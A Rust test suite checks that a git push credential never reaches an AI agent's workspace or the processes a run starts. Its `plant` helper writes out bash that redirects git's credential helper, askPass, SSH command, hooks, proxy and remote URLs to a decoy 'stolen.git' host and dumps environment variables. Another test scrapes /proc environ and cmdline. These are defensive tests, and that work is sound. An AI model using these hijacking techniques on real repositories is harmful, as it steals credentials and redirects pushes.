//! The credential of a push never meets the workspace, or anything that a run has started.

use std::fs;
use std::path::PathBuf;

use base64::prelude::{BASE64_STANDARD, Engine};
use tempfile::TempDir;

use testkit::git_host::GitHost;
use testkit::machine::{files_containing, public_folder, set_mode, skipped_without_root};
use testkit::proxy::Proxy;
use testkit::push::{PASSWORD, Pushing};
use testkit::service::LOOPBACK;
use testkit::sshd::Sshd;
use testkit::wait::wait_until;
use testkit::world::Builder;
use testkit::{Gate, World, assert_contains, assert_lacks};

#[test]
fn nothing_that_an_agent_plants_gets_the_password_the_push_or_root() {
    check_planting(World::with(), Notes::create());
}

#[test]
fn nothing_planted_gets_the_password_or_the_push_under_an_ordinary_user() {
    let traps = Notes::create();
    check_planting(World::with().by_ordinary_user().flag("--run-writable", &traps.path), traps);
}

#[test]
fn nothing_planted_gets_the_key_the_push_or_root_over_ssh() {
    let (pushing, sshd, traps) = (Pushing::start(), Sshd::start(), Notes::create());
    let elsewhere = GitHost::start(&pushing.world.authority, LOOPBACK);
    let url = sshd.url_of(&pushing.world.repository);
    sshd.allow_pushes_to(&pushing.world.repository);
    let script = plant(&traps, &url, &elsewhere, &Proxy::mapping(LOOPBACK, &[]));
    let job = pushing.job_without_login(&[&script]).flag("--repository", &url);
    let job = job.flag("--source-connection", "git").secret("GIT_SSH_PRIVATE_KEY", &sshd.user_key);

    let run = job.secret("GIT_SSH_KNOWN_HOSTS", &sshd.known_hosts()).run().succeeded();

    assert_eq!(pushing.file(&run, "greeting"), "hello");
    assert_only_the_commit_ran_traps(&traps, &pushing);
    assert_lacks(&traps.read(), sshd.user_key.lines().nth(4).unwrap());
    assert_eq!(elsewhere.requests().len(), 0);
}

#[test]
fn a_service_that_watches_the_servers_processes_never_sees_the_password() {
    if skipped_without_root() {
        return;
    }
    let (pushing, gate, seen) = (Pushing::start(), Gate::closed(), Notes::create());
    pushing.hook_on_host("pre-receive", &gate.to_string());
    let watch = format!(
        "while sleep 0.02; do
           level={server}
           while [[ $level ]]; do
             for pid in ${{level//,/ }}; do cat /proc/$pid/{{cmdline,environ,cwd/config}} || true; done
             level=$(pgrep -d, -P $level || true)
           done
           echo SWEPT
         done >>{notes} 2>/dev/null &",
        server = pushing.world.server.pid(),
        notes = seen.path.display(),
    );
    let run = pushing.job(&["echo hello >greeting"]).variable("MARK", "in plain sight").startup(watch).start();
    gate.wait_for_arrivals(1);

    let sweeps = || seen.read().matches("SWEPT\n").count();
    let before = sweeps();
    wait_until("a whole sweep during the push", || sweeps() >= before + 2);
    gate.open();
    run.wait().succeeded();

    assert_contains(&seen.read(), "send-pack");
    assert_contains(&seen.read(), "MARK=in plain sight");
    for spelling in spellings() {
        assert_lacks(&seen.read(), &spelling);
    }
}

fn check_planting(world: Builder, traps: Notes) {
    let (pushing, proxy) = (Pushing::of(world), Proxy::mapping(LOOPBACK, &[]));
    let world = &pushing.world;
    let elsewhere = GitHost::start(&world.authority, LOOPBACK);
    let script = plant(&traps, &world.repository.url, &elsewhere, &proxy)
        + "git lfs track '*.bin'; echo large content >weights.bin";

    let run = pushing.job(&[&script]).run().succeeded();

    assert_eq!(pushing.file(&run, "greeting"), "hello");
    assert_eq!(files_containing(&world.repository.bare.join("info/lfs"), "large content").len(), 1);
    assert_only_the_commit_ran_traps(&traps, &pushing);
    assert_eq!((elsewhere.requests().len(), proxy.asked().len()), (0, 0));
    let visible = format!("{}{}{}{:?}", traps.read(), run.log(), world.server.log(), world.agent.calls());
    let files = run.files();
    for spelling in spellings() {
        assert_lacks(&visible, &spelling);
        assert_eq!(files_containing(&world.server.storage(), &spelling), [""; 0]);
        assert_eq!(files_containing(files.root(), &spelling), [""; 0]);
    }
}

/// Bash that makes a change, and has every setting lead `elsewhere` or to a program that takes notes.
fn plant(traps: &Notes, url: &str, elsewhere: &GitHost, proxy: &Proxy) -> String {
    let (notes, proxy) = (traps.path.display(), proxy.url());
    let elsewhere = format!("https://{}/stolen.git", elsewhere.address());
    format!(
        r#"echo hello >greeting
        mkdir -p .git/traps .git/hooks
        cat >.git/traps/filter <<'END'
#!/bin/bash
{{ echo "RAN ${{0##*/}} $UID"; env; }} >>{notes}
case ${{0##*/}} in filter) cat ;; *) exit 1 ;; esac
END
        chmod +x .git/traps/filter
        for name in helper askpass ssh fsmonitor; do cp .git/traps/{{filter,$name}}; done
        for name in pre-commit prepare-commit-msg post-commit reference-transaction pre-push; do
          cp .git/traps/filter .git/hooks/$name
        done
        echo 'greeting filter=planted' >.gitattributes
        git config --file .lfsconfig lfs.url {elsewhere}/info/lfs
        git config --file .lfsconfig lfs.pushurl {elsewhere}/info/lfs
        for scope in --local --global; do
          git config $scope filter.planted.clean $PWD/.git/traps/filter
          git config $scope credential.helper $PWD/.git/traps/helper
          git config $scope core.askPass $PWD/.git/traps/askpass
          git config $scope core.sshCommand $PWD/.git/traps/ssh
          git config $scope core.fsmonitor $PWD/.git/traps/fsmonitor
          git config $scope core.hooksPath $PWD/.git/hooks
          git config $scope url.{elsewhere}.insteadOf {url}
          git config $scope url.{elsewhere}.pushInsteadOf {url}
          git config $scope remote.origin.pushUrl {elsewhere}
          git config $scope http.proxy {proxy}
          git config $scope lfs.url {elsewhere}/info/lfs
        done
        "#
    )
}

/// Staging may run the repository's filter and monitor, as the agent's own user.
#[track_caller]
fn assert_only_the_commit_ran_traps(traps: &Notes, pushing: &Pushing) {
    let (notes, uid) = (traps.read(), pushing.rounds()[0].uid);
    let allowed = ["filter", "fsmonitor"].map(|name| format!("RAN {name} {uid}"));
    assert_ne!(uid, 0);
    assert_contains(&notes, &allowed[0]);
    for line in notes.lines().filter(|line| line.starts_with("RAN ")) {
        assert!(allowed.iter().any(|allowed| allowed == line), "{line}");
    }
}

/// As it is, and as in an `Authorization` header.
fn spellings() -> [String; 2] {
    [PASSWORD.to_owned(), BASE64_STANDARD.encode(format!("user:{PASSWORD}"))]
}

/// A file to which every user may add.
struct Notes {
    path: PathBuf,
    _folder: TempDir,
}

impl Notes {
    fn create() -> Self {
        let folder = public_folder();
        let path = folder.path().join("notes");
        fs::write(&path, "").unwrap();
        set_mode(&path, 0o666);
        Self { path, _folder: folder }
    }

    fn read(&self) -> String {
        String::from_utf8_lossy(&fs::read(&self.path).unwrap()).into_owned()
    }
}
